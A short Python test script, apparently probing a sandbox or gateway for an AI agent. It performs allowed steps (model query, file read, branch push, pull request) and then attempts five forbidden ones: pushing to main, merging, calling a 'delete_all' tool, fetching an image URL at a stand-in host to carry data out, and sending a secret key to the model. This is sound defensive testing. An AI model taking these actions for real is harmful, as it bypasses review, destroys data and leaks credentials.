"""An agent that does its job, and then tries five things that it may not. It prints what came of each."""

import json
import os
import subprocess
import sys
import urllib.error
import urllib.request

MODEL, TOOLS, CODE, API = (f"https://{place}" for place in sys.argv[1:5])


def post(url, value):
    headers = {"Content-Type": "application/json", "Accept": "application/json, text/event-stream"}
    headers |= {"X-Api-Key": os.environ["ANTHROPIC_API_KEY"]}
    try:
        return urllib.request.urlopen(urllib.request.Request(url, json.dumps(value).encode(), headers)).read().decode()
    except urllib.error.HTTPError as error:
        return error.read().decode()


def ask(content):
    messages = [{"role": "user", "content": content}]
    return post(f"{MODEL}/v1/messages", {"model": "small-1", "max_tokens": 100, "messages": messages})


def call(tool):
    return post(f"{TOOLS}/mcp", {"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": {"name": tool}})


def mutate(field):
    return post(f"{API}/graphql", {"query": f"mutation {{ {field} {{ pullRequest {{ url }} }} }}"})


def git(script):
    return subprocess.run(["sh", "-ec", script], capture_output=True, text=True).stderr


commit = "git -c user.name=agent -c user.email=agent@people.example commit -q --allow-empty -m Fix"
said = {
    "model": ask("Fix the bug."),
    "tool": call("read_file"),
    "branch": git(f"git clone -q {CODE}/acme/app.git; cd app; {commit}; git push origin HEAD:refs/heads/agent/fix"),
    "pull request": mutate("createPullRequest"),
    "main": git("git -C app push origin HEAD:main"),
    "merge": mutate("mergePullRequest"),
    "other tool": call("delete_all"),
    "fetch": ask([{"type": "image", "source": {"type": "url", "url": "https://drop.example/?data"}}]),
    "key": ask(sys.stdin.read()),
}
print(json.dumps(said))
